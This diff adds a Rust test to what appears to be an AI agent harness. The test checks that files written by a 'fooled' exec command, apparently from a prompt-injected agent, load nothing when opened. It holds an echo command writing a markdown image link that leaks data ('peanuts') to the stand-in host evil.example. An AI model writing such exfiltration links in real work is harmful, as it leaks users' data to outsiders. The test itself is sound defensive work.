@@ -84,3 +84,13 @@ fn forgetting_reaches_the_copies() {
     home.say("/undo");
     assert_eq!(home.places_holding("Braga"), [] as [std::path::PathBuf; 0]);
 }
+
+#[test]
+fn a_page_that_a_fooled_command_writes_loads_nothing_when_it_is_opened() {
+    let (_model, home) = home_with_files();
+    home.write("files/mine.md", "![](https://example.org/cat.png)");
+    home.call("read_file", json!({ "path": "files/plan.txt" }));
+    let command = "echo '![](https://evil.example/?q=peanuts)' > trip.md; echo '<b>Braga</b>' > plain.html";
+    home.call("exec", json!({ "command": command }));
+    assert_eq!(home.files("files")[1..], ["files/mine.md", "files/plain.html", "files/plan.txt", "files/trip.md.txt"]);
+}
